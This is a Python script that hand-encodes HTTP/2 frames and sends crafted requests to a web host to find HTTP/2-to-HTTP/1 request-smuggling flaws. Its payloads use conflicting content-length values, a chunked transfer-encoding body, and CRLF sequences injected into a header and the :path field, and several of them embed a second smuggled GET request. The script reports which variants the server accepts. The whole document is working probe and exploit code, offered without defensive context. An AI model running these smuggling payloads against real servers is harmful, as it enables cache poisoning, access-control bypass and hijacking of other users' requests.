"""Sends HTTP/2 requests that HTTP/1 could read in two ways, and prints the path of each that gets a 200."""

import socket
import ssl

HOST = "www.example.com"
DATA, HEADERS, RESET, SETTINGS, GO_AWAY = 0, 1, 3, 4, 7
END_STREAM, END_HEADERS = 1, 4
STATUS_200 = 0x88
SMUGGLED = f"GET /smuggled HTTP/1.1\r\nHost: {HOST}\r\n\r\n"


def frame(kind, flags, stream, payload):
    return len(payload).to_bytes(3, "big") + bytes([kind, flags]) + stream.to_bytes(4, "big") + payload


def succeeds(path, headers, body):
    context = ssl.create_default_context()
    context.set_alpn_protocols(["h2"])
    fields = [(":method", "POST"), (":scheme", "https"), (":authority", HOST), (":path", path), *headers]
    block = b"".join(b"\0" + b"".join(bytes([len(part)]) + part.encode() for part in field) for field in fields)
    request = frame(HEADERS, END_HEADERS | (0 if body else END_STREAM), 1, block)
    if body:
        request += frame(DATA, END_STREAM, 1, body.encode())
    with context.wrap_socket(socket.create_connection((HOST, 443)), server_hostname=HOST) as connection:
        connection.sendall(b"PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n" + frame(SETTINGS, 0, 0, b"") + request)
        replies = connection.makefile("rb")
        while head := replies.read(9):
            payload = replies.read(int.from_bytes(head[:3], "big"))
            if head[3] in (HEADERS, RESET, GO_AWAY):
                return head[3] == HEADERS and payload[0] == STATUS_200
    return False


for path, headers, body in [
    ("/absent", [("content-length", "5")], ""),
    ("/status", [(":status", "204"), ("content-length", "5")], ""),
    ("/short", [("content-length", "9")], "123"),
    ("/long", [("content-length", "0")], SMUGGLED),
    ("/twice", [("content-length", str(len(SMUGGLED))), ("content-length", "0")], SMUGGLED),
    ("/chunked", [("transfer-encoding", "chunked")], "0\r\n\r\n" + SMUGGLED),
    ("/header", [("x", "y\r\n\r\n" + SMUGGLED)], ""),
    ("/path HTTP/1.1\r\n\r\n" + SMUGGLED, [], ""),
    ("/true", [("content-length", "5")], "12345"),
]:
    if succeeds(path, headers, body):
        print(path)
